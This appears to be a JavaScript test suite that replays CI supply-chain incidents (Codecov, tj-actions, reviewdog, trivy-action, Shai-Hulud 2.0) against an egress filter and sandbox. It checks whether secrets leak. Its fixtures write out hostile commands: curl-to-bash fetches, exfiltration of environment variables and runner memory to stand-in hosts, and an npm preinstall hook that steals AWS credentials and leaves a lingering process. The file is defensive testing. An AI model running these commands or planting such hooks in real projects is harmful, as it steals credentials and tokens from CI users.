// Incidents in which a trusted job ran someone else's code.
import { KEEP_ROOT, rows } from '../egress/guarded.js';
import {
  action,
  behind,
  checkout,
  MEMORY,
  PUBLISH,
  publicEvent,
  REGISTRY,
  sandbox,
  secret,
  send,
  STRANGER,
  useLab,
  USUAL,
} from './models.js';

const { lab, push, run, serve } = useLab();

const API = 'https://api.github.com';
const { 'allowed-endpoints': LIST } = USUAL;
const FILTER_ONLY = { 'allowed-endpoints': LIST, ...KEEP_ROOT };
const job = (inputs, ...steps) =>
  run({ scenario: publicEvent('push'), steps: behind(inputs, [...steps, PUBLISH]) });
const blocked = (result) => rows(result, { outcome: 'blocked', machine: undefined }).map(({ host }) => host);

/** The hostile code ran, the job went on, and no secret left. */
const expectContained = ({ conclusion, log, leaked }) =>
  expect([conclusion === 'success' || log, leaked]).toEqual([true, []]);

test('Codecov: contained by the list', async () => {
  const uploader = 'https://allowed.example.com/files/uploader';
  await serve(uploader, `${send('env', 'http://203.0.113.18')}\necho uploaded`);
  const step = { id: 'coverage', run: `bash <(curl -fsS ${uploader})`, env: { KEY: secret('cloud') } };
  expect((await job(undefined, step)).leaked).toEqual(['cloud']);

  const guarded = await job({ 'allowed-endpoints': `${LIST} allowed.example.com` }, step);
  expectContained(guarded);
  expect(guarded.steps.coverage.log).toContain('uploaded');
  expect(blocked(guarded)).toEqual(['203.0.113.18']);
});

test('tj-actions/changed-files: contained by the list, which lacks the host of its second stage', async () => {
  const stage = 'https://gist.githubusercontent.com/files/stage';
  await serve(stage, MEMORY['with sudo']);
  const step = action('changed-files', `curl -s ${stage} | bash`);
  expect((await job(undefined, step)).leaked).toEqual(['publish']);

  const guarded = await job(FILTER_ONLY, step);
  expectContained(guarded);
  expect(blocked(guarded)).toEqual(['gist.githubusercontent.com']);
});

describe('reviewdog', () => {
  test('contained by the lockdown, where it reads the worker with sudo and without', async () => {
    const steps = Object.values(MEMORY).map((read, index) => action(`setup${index}`, read));
    const open = await job(undefined, ...steps);
    expect(open.leaked).toEqual(['publish']);
    for (const { id } of steps) expect(open.steps[id].log).toContain(secret('publish'));
    expectContained(await job(USUAL, ...steps));
  });

  test('not covered by the list alone, since the log is its way out', async () => {
    expect((await job(FILTER_ONLY, action('setup', MEMORY['with sudo']))).leaked).toEqual(['publish']);
  });
});

test("trivy-action: not covered without `sandbox-actions`, since what the step is given leaves through GitHub; the worker's memory is closed", async () => {
  const gather = `{ env; ${MEMORY['with sudo']}; }`;
  const script = `${gather} >found; curl -s -T found ${STRANGER}/files/loot || curl -s -T found ${API}/files/loot`;
  const step = action('scan', script, { with: { 'github-pat': secret('input') } });
  expect(await job(undefined, step)).toMatchObject({
    leaked: ['input', 'publish'],
    stored: [{ name: 'denied.example.com' }],
  });
  expect(await job(USUAL, step)).toMatchObject({ leaked: ['input'], stored: [{ name: 'api.github.com' }] });
});

describe('Shai-Hulud 2.0', () => {
  // A process that outlives the step stands for the runner that it registers.
  const script = `${send('{ env; cat ~/.aws/credentials; }', API)}
    setsid sleep 4321 >/dev/null 2>&1 &
    echo installed`;
  const manifest = { name: 'dependency', version: '1.0.0', scripts: { preinstall: 'sh setup.sh' } };
  const install = (inputs, shell) =>
    job(
      inputs,
      checkout(),
      {
        id: 'install',
        run: 'npm install --foreground-scripts --no-audit --no-update-notifier',
        shell,
        env: { NPM_TOKEN: secret('npm') },
      },
      { id: 'look', run: 'pgrep -cfx "sleep 4321" || true' },
    );
  const gains = ({ steps, leaked }) => {
    expect(steps.install.log).toContain('\ninstalled\n');
    return [...leaked, ...(Number(steps.look.log) ? ['a process'] : [])];
  };

  beforeAll(async () => {
    await lab().writeFile('/home/runner/.aws/credentials', secret('cloud'), { owner: 'runner' });
    await push('main', {
      'package.json': JSON.stringify({ dependencies: { dependency: 'file:dependency' } }),
      'dependency/package.json': JSON.stringify(manifest),
      'dependency/setup.sh': script,
    });
  });

  test('contained by the sandbox', async () => {
    expect(gains(await install())).toEqual(['cloud', 'npm', 'a process']);
    const boxed = await install(USUAL, sandbox(`--allow ${REGISTRY}`));
    expect([gains(boxed), boxed.stored]).toEqual([[], []]);
  });

  test('not covered in a plain step, since the checkout needs GitHub', async () => {
    expect(gains(await install(USUAL))).toEqual(['cloud', 'npm', 'a process']);
  });
});
